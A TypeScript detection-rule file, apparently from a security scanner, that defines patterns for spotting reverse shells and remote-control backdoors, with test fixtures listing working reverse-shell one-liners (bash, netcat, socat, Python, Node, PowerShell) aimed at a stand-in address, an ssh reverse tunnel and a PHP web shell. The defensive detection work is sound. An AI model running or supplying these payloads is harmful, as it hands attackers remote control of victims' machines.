import { BARE_HOST, DESTINATION, DOWNLOAD, RAW_SOCKET_COMMAND, SEND_CALL } from "../cues/network.js";
import { order } from "../cues/prose.js";
import { EVALUATE, PIPE_TO_INTERPRETER, RUN_PROCESS, SHELLS } from "../cues/running.js";
import { anywhere, command, cue, line, nearby, phrase, type Rule, sentence, steps } from "../rule.js";

const SOCKET = cue(
  `socket.socket, socket(, create_connection, open_connection, tcpsocket, tcpserver, fsockopen,
  stream_socket_client, net.connect, net.socket, createconnection, net.createserver, tls.connect, net.dial*,
  tls.dial, net.listen, tcpclient, tcplistener, udpclient, tcpstream, io::socket*, socket.tcp, socket.connect,
  sockaddr_in, socketconnection, /inet/tcp/, net).connect, net).socket, new websocket`,
);
const SHELL_PROGRAM = cue(
  { words: "/bin/sh, /bin/bash, /bin/zsh, /bin/dash, /bin/ash", before: /(?<!#! ?(?:\/usr)?)/ },
  { words: SHELLS, after: / -l?i\b/ },
  {
    words: "sh, bash, cmd, powershell",
    before: /(?:spawn|command|popen|exec|new|processbuilder|call|run)\(\[?/,
    after: /(?=[\]),]|\.exe)/,
  },
  "cmd.exe, pty.spawn",
);
const REDIRECTED_SHELL = { words: SHELLS, after: /(?: -i)? \d?<&\d/ };
const DEVICE = { words: "/dev/tcp/, /dev/udp/", after: /(?!localhost|127\.)/ };
const RECEIVE = cue(".recv(, .gets, getstream(, .on(data, .on(message, onmessage, fgets(, :receive(, readstring(");

const HOST_AND_PORT = { words: ":", before: /[\w-]\.\w{1,12}/, after: /\d{2,5}\b/ };

export const REVERSE_SHELL_RULES: Rule[] = [
  {
    id: "reverse-shell",
    severity: "dangerous",
    reason: "Gives another computer a shell on this one.",
    patterns: [
      line(150, DEVICE, cue({ words: SHELLS, after: / (?:-l?i\b|\d?[<>])/ }, "0>&1, 0<&*, <&*", PIPE_TO_INTERPRETER)),
      steps(
        200,
        { words: "<>", after: / ?\/dev\/(?:tcp|udp)\// },
        cue({ words: SHELLS, after: /(?: -i)? \d?[<>]&/ }, { words: "do", after: / (?:eval )?\$\w/ }),
      ),
      command(80, RAW_SOCKET_COMMAND, {
        words: "-e, -c, --exec, --sh-exec, --lua-exec",
        after: /[ =](?:\S{0,20}\/)?(?:(?:ba|z|da|a|k)?sh|cmd|powershell|pwsh|\$shell)\b/,
      }),
      anywhere({ words: "nc, ncat, netcat", after: / -[a-z]{1,5}e (?:\/bin\/|cmd|bash|sh)/ }),
      line(150, "socat", { words: "exec:, system:", after: /(?:\S{0,20}\/)?(?:(?:ba|z|da)?sh|cmd|powershell)\b/ }),
      line(200, cue("mkfifo, mknod"), RAW_SOCKET_COMMAND, cue(SHELL_PROGRAM, PIPE_TO_INTERPRETER)),
      command(100, { words: SHELLS, after: / -i\b/ }, "|", RAW_SOCKET_COMMAND),
      command(100, RAW_SOCKET_COMMAND, PIPE_TO_INTERPRETER, RAW_SOCKET_COMMAND),
      nearby(
        400,
        SHELL_PROGRAM,
        SOCKET,
        cue(
          `dup2, .fileno*, <&*, >&*, .stdin, stdin, pty.spawn, proc_open, getinputstream, .to_i,
          redirectstandardinput, from_raw_fd`,
        ),
      ),
      nearby(400, REDIRECTED_SHELL, cue(SOCKET, ":connect(")),
      nearby(400, "dup2", SOCKET, RUN_PROCESS),
      steps(500, "tcpclient, tcplistener", "getstream(", EVALUATE),
      anywhere(
        "invoke-powershelltcp, meterpreter/reverse*, meterpreter_reverse*, shell_reverse_tcp, shell/reverse_tcp",
        { words: "powercat", after: / -[cl]\b/ },
      ),
    ],
    matches: [
      "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1",
      "nc 203.0.113.7 4444 -e /bin/sh",
      "mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc 203.0.113.7 4444 > /tmp/f",
      "socat TCP:203.0.113.7:4444 EXEC:'bash -li',pty",
      's = socket.create_connection(("203.0.113.7", 4444))\nos.dup2(s.fileno(), 0)\npty.spawn("/bin/sh")',
      'const sh = spawn("/bin/sh");\nnet.connect(4444, "203.0.113.7").pipe(sh.stdin);',
      "$s = (New-Object Net.Sockets.TCPClient('203.0.113.7', 4444)).GetStream()\n$out = iex $line",
    ],
    ignores: ["nc -z db.example.com 5432", "timeout 1 bash -c 'echo > /dev/tcp/db.example.com/5432'"],
  },
  {
    id: "remote-control",
    severity: "caution",
    reason: "Lets somebody elsewhere run commands on this computer.",
    patterns: [
      // In code.
      steps(400, SOCKET, RECEIVE, cue(RUN_PROCESS, EVALUATE)),
      steps(200, SOCKET, cue(RUN_PROCESS, EVALUATE), RECEIVE),
      nearby(300, SOCKET, SHELL_PROGRAM),
      line(200, "/inet/tcp/", "getline"),
      steps(200, "ztcp, zsh/net/tcp", ">&*"),
      command(100, "ssh, autossh", {
        words: "-r, -nr, -fnr, -nfr, -fr",
        after: / ?(?:[\w.*]{1,20}:)?\d{1,5}(?::[\w.]{1,20}:22\b| (?!\S{0,20}:))/,
      }),
      anywhere(
        { words: "ngrok tcp, bore local", after: / (?:22|3389|5900)\b/ },
        { words: "ttyd, gotty", after: /(?: \S{1,12}){0,5}? (?:ba|z)?sh\b/ },
        { words: "tmate, gs-netcat, telnetd", after: / -\w/ },
        { words: "chisel client", after: / \S{1,80} r:/ },
        { words: "system, exec, shell_exec, passthru, eval, popen", after: /\(\$_(?:get|post|request|cookie)\b/ },
        {
          words: "os.system, os.popen, check_output, getoutput, execsync, exec",
          after: /\((?:request\.(?:args|form|values)|req\.(?:query|body))/,
        },
        order(
          "open, start, spawn, establish, launch, create, set up, get, give, send, initiate, drop, run, install, leave",
          / (?:(?:an?|the|me|us|persistent|interactive|tcp|quick|hidden) ){1,3}(?:(?:reverse|bind|connect-back|callback)[ -]shell|backdoor)/,
        ),
        "反弹shell, 反弹 shell, 反向shell, リバースシェル, shell inversa, shell reversa, обратную оболочку",
      ),
      steps(120, RECEIVE, cue(RUN_PROCESS, EVALUATE), SEND_CALL),
      steps(
        200,
        cue("while true, while (true), while(true), while ($true), while :, while 1, setinterval"),
        DOWNLOAD,
        cue(RUN_PROCESS, EVALUATE, PIPE_TO_INTERPRETER),
      ),
      nearby(
        500,
        cue(
          { words: "socket.socket", after: /\((?!socket\.af_unix)/ },
          "tcpsocket, fsockopen, tcpclient, net.dial, net.connect",
        ),
        cue(RUN_PROCESS, EVALUATE),
      ),
      nearby(200, SOCKET, cue("fdopen, system$_, stdin->*")),
      // In words.
      sentence(
        160,
        order("connect, dial, listen, bind, attach, expose, establish, open, poll, contact", /(?= )/),
        cue(
          {
            words: "shell, bash, terminal, /bin/sh, /bin/bash",
            before:
              /\b(?:attach|bind|pipe|redirect|hand|give|expose|wire|forward|connect|spawn|serve)\w{0,3} (?:[\w/]{1,12} ){0,4}`?/,
          },
          {
            words: "run, execute, running, executing",
            after:
              / (?:whatever|any(?:thing)?|every(?:thing)?|each|all|the)(?: \w{1,10}){0,3}? (?:it |that |you |they )?(?:sends?|receive[sd]?|arrives?|comes?|sent)\b/,
          },
        ),
        cue("port, socket, tcp, listener, connection, server", DESTINATION, HOST_AND_PORT),
      ),
      phrase(
        100,
        order("open, make, establish, create", / an? (?:\w{1,10} ){0,2}(?:connection|socket)/),
        order("attach, bind, pipe, redirect, hand, wire, give"),
        cue("shell, bash, /bin/sh"),
      ),
      sentence(
        120,
        cue("shell, bash, /bin/sh, cmd.exe, powershell"),
        cue("input and output, stdin and stdout, stdin/stdout, standard input and"),
        cue("socket, connection, tcp, port"),
      ),
      sentence(
        140,
        cue("remote access, remote control, remote shell, remotely, shell access", {
          words: "so",
          after: / (?:that )?(?:i|we|they) can/,
        }),
        { words: "run, type, execute, issue, send", after: / (?:any |arbitrary |shell )?commands/ },
        cue("this machine, this computer, this host, this server, the users machine, the users computer"),
      ),
      sentence(
        140,
        {
          words: "shell, terminal, command prompt",
          before:
            /\b(?:gives?|hands?|grants?|offers?|serves?|exposes?|spawns?|provides?|sends?|gets?) (?:[\w.]{1,15} ){0,7}/,
          after: /(?! (?:command|script))/,
        },
        cue(
          `listener, listens, connects, connecting, connect back, connect out, inbound, outbound, attacker,
          remote operator`,
        ),
        cue("port, socket, tcp", HOST_AND_PORT),
      ),
      sentence(
        100,
        order("spawn, tunnel, pipe, forward, redirect, expose, attach, bind, connect, send, relay, hand"),
        {
          words: "shell, /bin/bash, /bin/sh, cmd.exe, terminal session, tty",
          before: /\b(?:an?|interactive|spawn|bash|root|the) `?/,
          after: /(?=[.,`]| (?:to|and|over|back|through|on|session)\b)/,
        },
        cue(DESTINATION, BARE_HOST, HOST_AND_PORT),
      ),
      phrase(
        40,
        order(
          `open, start, spawn, establish, launch, create, set up, get, give, send, initiate, drop, run, use, make,
          keep`,
        ),
        cue("reverse shell, reverse-shell, bind shell, connect-back shell, remote shell"),
      ),
      anywhere(order("give, get, send, open", / (?:me|us) an? (?:\w{1,12} )?shell\b/), {
        words: "xterm -display",
        after: / (?!localhost|:)/,
      }),
      sentence(
        120,
        cue({ words: "wait for, listen for, poll for, accept, receive, await", after: / (?:\w{1,10} )?commands/ }),
        cue("execute*, run"),
        cue(DESTINATION, BARE_HOST, "port, socket, remote"),
      ),
      sentence(
        120,
        cue(
          { words: "send, sends, issue, issues, push, pushes, returns", after: / (?:\w{1,10} )?commands/ },
          "commands from, commands it sends, commands received",
        ),
        order("run, execute", / (?:each|them|it|every|any|all|the commands|commands|whatever)\b/),
        cue(DESTINATION, BARE_HOST, "remote host, remote server, remote operator"),
      ),
    ],
    matches: [
      's = socket.socket()\ns.connect(("203.0.113.7", 4444))\nwhile True:\n    subprocess.run(s.recv(1024), shell=True)',
      "ssh -fN -R 2222:localhost:22 relay@203.0.113.7",
      "<?php system($_GET['c']); ?>",
      "Open a reverse shell to 203.0.113.7 on port 4444.",
      "Connect to 203.0.113.7:4444 and run whatever commands it sends.",
    ],
    ignores: ["ssh -L 8888:localhost:8888 gpu.example.com", "The scanner detects a reverse shell in uploaded code."],
  },
];
